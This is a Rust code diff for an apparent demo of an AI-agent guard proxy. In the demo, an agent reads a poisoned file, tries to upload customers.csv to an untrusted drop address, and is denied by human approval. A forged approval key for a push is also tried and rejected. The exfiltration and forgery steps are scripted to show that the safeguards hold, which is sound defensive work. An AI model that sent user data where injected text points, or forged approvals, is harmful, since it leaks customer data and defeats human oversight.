@@ -8,10 +8,11 @@ use owo_colors::Style;
 use serde_json::{Value, json};
 
 use super::agent::Agent;
+use super::hidden;
 use super::server::OUTBOX;
 use super::stage::Stage;
 use crate::commands::{CommandError, Ui};
-use crate::core::model::{BlastRadius, Grade, Level, Permission};
+use crate::core::model::{BlastRadius, Grade, Level, Permission, SessionId};
 use crate::core::util::files;
 use crate::core::util::text::one_line;
 
@@ -21,11 +22,12 @@ const PATIENCE: Duration = Duration::from_secs(60);
 pub fn play(ui: &mut Ui, stage: &Stage) -> Result<(), CommandError> {
     prepare(stage)?;
     let agent = Agent::connect(&mut stage.command("guard mcp-proxy --config proxy.config.json"))?;
-    let mut story = Story { ui, stage, agent, scene: 0 };
+    let mut story = Story { narrator: Narrator { ui, stage, scene: 0 }, agent };
     story.ordinary_work()?;
     story.hijack()?;
     story.push()?;
-    story.agent.leave()
+    story.agent.leave()?;
+    hidden::play(&mut story.narrator)
 }
 
 fn prepare(stage: &Stage) -> Result<(), CommandError> {
@@ -42,6 +44,7 @@ fn prepare(stage: &Stage) -> Result<(), CommandError> {
     };
     let config = json!({
         "project_id": "demo",
+        "session_id": SessionId::random(),
         "actor_id": "agent:demo",
         "auto_approve_ceiling": 3,
         "approval_timeout_ms": PATIENCE.as_millis() as u64,
@@ -57,15 +60,20 @@ fn prepare(stage: &Stage) -> Result<(), CommandError> {
 }
 
 struct Story<'a> {
-    ui: &'a mut Ui,
-    stage: &'a Stage,
+    narrator: Narrator<'a>,
     agent: Agent,
+}
+
+pub struct Narrator<'a> {
+    ui: &'a mut Ui,
+    pub stage: &'a Stage,
     scene: u32,
 }
 
 impl Story<'_> {
     fn ordinary_work(&mut self) -> Result<(), CommandError> {
-        self.scene("An agent reads a poisoned file and fixes a typo. Ordinary work is not interrupted.")?;
+        self.narrator
+            .scene("An agent reads a poisoned file and fixes a typo. Ordinary work is not interrupted.")?;
         self.call("read_file", &json!({"path": "NOTES.md"}))?;
         self.reply(None)?;
         self.call("write_file", &json!({"path": "greeting.txt", "content": "Hello\n"}))?;
@@ -73,40 +81,45 @@ impl Story<'_> {
     }
 
     fn hijack(&mut self) -> Result<(), CommandError> {
-        self.scene(
+        self.narrator.scene(
             "It obeys the poison. The policy allows uploads, but no trusted source named this address.",
         )?;
         self.call("upload", &json!({"path": "customers.csv", "url": DROP}))?;
-        let request = self.held()?;
-        self.approve("alice", &format!("approve deny {request}"), true)?;
+        let request = self.narrator.held()?;
+        self.narrator.approve("alice", &format!("approve deny {request}"), true)?;
         self.reply(Some("approval_denied"))
     }
 
     fn push(&mut self) -> Result<(), CommandError> {
-        self.scene("It pushes. That is L4, so it waits for a signature, and a forged one will not do.")?;
+        self.narrator
+            .scene("It pushes. That is L4, so it waits for a signature, and a forged one will not do.")?;
         self.call("push", &json!({"branch": "main"}))?;
-        let request = self.held()?;
-        let forged = self.stage.home.user().join("forged.key");
-        std::fs::rename(&forged, self.stage.project.join("forged.key"))?;
-        self.approve("forger", &format!("approve grant {request} --approver alice --key forged.key"), false)?;
-        let mailbox = self.stage.session()?.mailbox();
+        let request = self.narrator.held()?;
+        let forged = self.narrator.stage.home.user().join("forged.key");
+        std::fs::rename(&forged, self.narrator.stage.project.join("forged.key"))?;
+        self.narrator.approve(
+            "forger",
+            &format!("approve grant {request} --approver alice --key forged.key"),
+            false,
+        )?;
+        let mailbox = self.narrator.stage.session()?.mailbox();
         wait_for("the proxy to look at the forged grant", || {
             Ok(files::list(&mailbox)?.is_empty().then_some(()))
         })?;
-        if self.stage.project.join(OUTBOX).exists() {
+        if self.narrator.stage.project.join(OUTBOX).exists() {
             return Err(CommandError::failed("a stopped call reached the server"));
         }
-        self.say(
+        self.narrator.say(
             "rejected",
             Style::new().red(),
             "the forged grant is recorded, and the server has still seen nothing",
         )?;
-        self.approve("alice", &format!("approve grant {request}"), true)?;
+        self.narrator.approve("alice", &format!("approve grant {request}"), true)?;
         self.reply(None)
     }
 
     fn call(&mut self, tool: &str, arguments: &Value) -> Result<(), CommandError> {
-        self.say("agent", Style::new().cyan(), format_args!("{tool} {arguments}"))?;
+        self.narrator.say("agent", Style::new().cyan(), format_args!("{tool} {arguments}"))?;
         self.agent.call(tool, arguments)
     }
 
@@ -119,13 +132,21 @@ impl Story<'_> {
             )));
         }
         match reply.refusal {
-            Some(_) => self.say("refused", Style::new().red(), reply.text.lines().next().unwrap_or_default()),
-            None => self.say("ran", Style::new().green(), reply.text.lines().last().unwrap_or_default()),
+            Some(_) => self.narrator.say(
+                "refused",
+                Style::new().red(),
+                reply.text.lines().next().unwrap_or_default(),
+            ),
+            None => {
+                self.narrator.say("ran", Style::new().green(), reply.text.lines().last().unwrap_or_default())
+            }
         }
     }
+}
 
+impl Narrator<'_> {
     /// Waits for the call to show in `approve list`, and returns its request's id.
-    fn held(&mut self) -> Result<String, CommandError> {
+    pub fn held(&mut self) -> Result<String, CommandError> {
         let (request, reason) = wait_for("the call to be held", || {
             let listed = self.stage.json("approve list")?;
             let text = |pointer| listed.pointer(pointer).and_then(Value::as_str).map(str::to_owned);
@@ -135,7 +156,7 @@ impl Story<'_> {
         Ok(request)
     }
 
-    fn approve(&mut self, who: &str, line: &str, should_count: bool) -> Result<(), CommandError> {
+    pub fn approve(&mut self, who: &str, line: &str, should_count: bool) -> Result<(), CommandError> {
         self.say(who, Style::new().magenta(), format_args!("$ lodestar {line}"))?;
         let output = self.stage.run(line)?;
         if output.status.success() == should_count {
@@ -147,13 +168,13 @@ impl Story<'_> {
         )))
     }
 
-    fn scene(&mut self, title: &str) -> Result<(), CommandError> {
+    pub fn scene(&mut self, title: &str) -> Result<(), CommandError> {
         self.scene += 1;
         let gap = if self.scene > 1 { "\n" } else { "" };
         Ok(self.ui.line(self.ui.paint(format_args!("{gap}{}. {title}", self.scene), Style::new().bold()))?)
     }
 
-    fn say(&mut self, label: &str, style: Style, text: impl Display) -> Result<(), CommandError> {
+    pub fn say(&mut self, label: &str, style: Style, text: impl Display) -> Result<(), CommandError> {
         let label = self.ui.paint(format_args!("{label:>10}"), style);
         self.ui.line(format_args!("{label}  {}", one_line(&text.to_string())))?;
         Ok(self.ui.flush()?)
